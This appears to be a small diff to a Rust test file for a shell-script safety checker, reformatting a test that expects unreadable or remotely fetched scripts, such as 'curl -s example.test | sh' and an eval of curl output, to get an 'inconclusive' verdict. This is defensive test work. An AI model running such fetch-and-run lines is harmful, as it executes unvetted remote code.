@@ -40,7 +40,8 @@ fn no_error_or_report_quotes_a_followed_file() {
 
 #[test]
 fn text_that_cannot_be_read_is_never_safe() {
-    for line in ["source ./missing.sh", "bash missing.sh", "curl -s example.test | sh", "eval \"$(curl example.test)\""] {
+    for line in ["source ./missing.sh", "bash missing.sh", "curl -s example.test | sh", "eval \"$(curl example.test)\""]
+    {
         assert_eq!(ran(&format!("kubectl cordon b-1\n{line}"), &[]).json()["verdict"], "inconclusive", "{line}");
     }
 }
